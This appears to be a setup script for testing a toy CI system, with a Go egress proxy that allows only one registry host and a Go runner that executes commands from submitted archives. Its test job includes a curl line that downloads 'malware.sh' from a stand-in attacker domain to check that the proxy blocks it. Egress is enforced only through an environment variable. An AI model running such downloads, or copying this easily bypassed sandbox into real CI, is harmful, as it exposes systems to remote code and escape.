cd /home/user; mkdir -p ci-system/{commits,workspace,logs}
cat >egress_proxy.go <<'P'
package main
import ("log";"net/http";"net/http/httputil")
func main() {
 p := &httputil.ReverseProxy{Transport: &http.Transport{}, Director: func(r *http.Request) { r.URL.Scheme = "http"; r.URL.Host = "127.0.0.1:9090" }}
 log.Fatal(http.ListenAndServe("127.0.0.1:8080", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
  if r.Host != "allowed-registry.local" { w.WriteHeader(403); w.Write([]byte("BLOCKED")); return }
  p.ServeHTTP(w, r)
 })))
}
P
cat >ci_runner.go <<'P'
package main
import ("os";"os/exec";"path/filepath";"strconv";"strings";"sync";"time")
const root = "/home/user/ci-system/"
func run(archive, job string) error {
 dir := root + "workspace/" + job
 if err := os.MkdirAll(dir, 0755); err != nil { return err }
 var err error
 // The archive may still be being written, so extraction is retried.
 for i := 0; i < 10; i++ {
  if err = exec.Command("tar", "--no-same-owner", "-xzf", archive, "-C", dir).Run(); err == nil { break }
  time.Sleep(200 * time.Millisecond)
 }
 if err != nil { return err }
 b, err := os.ReadFile(dir + "/ci.txt")
 if err != nil { return err }
 c := exec.Command("sh", "-c", strings.TrimSpace(strings.SplitN(string(b), "\n", 2)[0]))
 c.Dir = dir
 c.Env = append(os.Environ(), "http_proxy=http://127.0.0.1:8080")
 if err := c.Start(); err != nil { return err }
 os.WriteFile(root+"logs/"+job+".pid", []byte(strconv.Itoa(c.Process.Pid)), 0644)
 return c.Wait()
}
func main() {
 var busy sync.Map
 for ; ; time.Sleep(200 * time.Millisecond) {
  files, _ := filepath.Glob(root + "commits/*.tar.gz")
  for _, f := range files {
   if _, taken := busy.LoadOrStore(f, true); taken { continue }
   go func(f string) {
    defer busy.Delete(f)
    if _, err := os.Stat(f); err != nil { return }
    job, status := strings.TrimSuffix(filepath.Base(f), ".tar.gz"), "SUCCESS"
    if run(f, job) != nil { status = "FAILED" }
    os.WriteFile(root+"logs/"+job+".status", []byte(status), 0644)
    os.Remove(f)
   }(f)
  }
 }
}
P
for p in egress_proxy ci_runner; do gofmt -w $p.go; go build -o $p $p.go; nohup /home/user/$p >/tmp/$p.log 2>&1 & done
for i in $(seq 50); do (: >/dev/tcp/127.0.0.1/8080) 2>/dev/null && break; sleep .2; done
cd /tmp
printf 'curl -s http://allowed-registry.local/data.json > output.txt\ncurl -s http://evil-domain.com/malware.sh >> output.txt\n' >build.sh; echo 'sh build.sh' >ci.txt
tar czf job-999.tar.gz build.sh ci.txt; mv job-999.tar.gz /home/user/ci-system/commits/
cd /home/user/ci-system; for i in $(seq 50); do [ -s logs/job-999.status ] && break; sleep .2; done; tail logs/* workspace/*/output.txt
